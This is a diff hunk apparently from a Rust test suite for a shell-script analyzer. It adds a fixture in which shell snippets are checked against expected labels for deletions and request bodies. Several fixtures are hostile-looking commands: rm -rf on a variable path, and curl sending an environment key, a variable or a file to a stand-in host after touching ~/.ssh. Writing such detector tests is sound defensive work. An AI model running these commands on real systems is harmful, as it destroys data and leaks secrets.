@@ -142,6 +142,7 @@ fn values_that_only_stand_near_each_other_stay_apart() {
         "a.sh",
         &[
             (&format!("{options}\nf -a x -b y; rm \"$B\""), &["Delete y", "!Delete x"]),
+            (&format!("{options}\nf x \"$@\"; rm \"$B\"; curl -d \"$B\" a.example"), &["body[Input]"]),
             ("D=''; [ -n \"$1\" ] && D=build; rm -rf \"${D:?}\"/*", &["Delete build/*", "!Delete /*"]),
             ("f() { echo \"$A_KEY\" >&2; echo x; }; curl -d \"$(f)\" https://a.example", &["body[]"]),
             ("(cd ~/.ssh); curl -T notes https://a.example", &["body[notes]"]),
